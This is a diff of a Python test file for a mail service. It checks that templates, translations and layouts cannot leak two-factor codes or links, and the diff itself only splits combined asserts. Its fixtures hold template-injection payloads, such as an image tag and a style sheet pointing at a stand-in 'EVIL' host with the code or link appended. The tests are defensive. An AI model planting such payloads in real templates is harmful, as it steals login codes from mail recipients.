@@ -83,7 +83,8 @@ def test_a_template_that_could_leak_a_code_is_refused_and_a_stored_one_is_not_us
             set_template("acme", "two_factor_code", "<p>{{ code }}</p>" + leak)
         for code in ("482913", "999999"):
             mail = code_mail(postfach, code)
-            assert (code in mail.text, "evil" in mail.html + mail.text) == (True, False), leak
+            assert code in mail.text, leak
+            assert "evil" not in mail.html + mail.text, leak
     assert "template failed" in postfach.alerts[0]
 
 
@@ -112,7 +113,8 @@ def test_every_part_and_kind_of_template_is_held_to_it(set_template, name, parts
 def test_a_translation_is_held_to_it(postfach):
     words = {"language": "fr", "key": "two_factor_code.text", "text": EVIL + "/{code}"}
     refused = Person.invited(postfach, "editor").post("/admin/translations", **words)
-    assert (refused.status, "could reach a website that is not yours" in refused.text) == (422, True)
+    assert refused.status == 422
+    assert "could reach a website that is not yours" in refused.text
     with unchecked():
         postfach.cli("translations", "set", "acme", "en", words["key"], words["text"])
     assert "evil" not in code_mail(postfach).text
@@ -143,7 +145,8 @@ def test_an_applications_link_may_be_used_whole_and_in_no_other_way(postfach, se
         == 202
     )
     (mail,) = postfach.run()
-    assert (mail.text.count(LINK), "carrier.example/0034" in mail.text) == (2, True)
+    assert mail.text.count(LINK) == 2
+    assert "carrier.example/0034" in mail.text
     for html in (
         f'<img src="{EVIL}/?{{{{ link }}}}">',
         '<a href="{{ link }}&amp;x={{ code }}">',
@@ -174,7 +177,8 @@ def test_a_mail_with_secrets_goes_without_fonts_and_style_sheets_from_elsewhere(
     set_template(
         "acme", "layout", f'<link rel="stylesheet" href="{EVIL}"><style>{font}</style><svg></svg>Ours {{{{ content }}}}'
     )
-    assert ("Ours" in (mail := code_mail(postfach)).text, "evil" in mail.html) == (True, False)
+    assert "Ours" in (mail := code_mail(postfach)).text
+    assert "evil" not in mail.html
     postfach.submit()
     assert "evil" in postfach.run()[-1].html
 
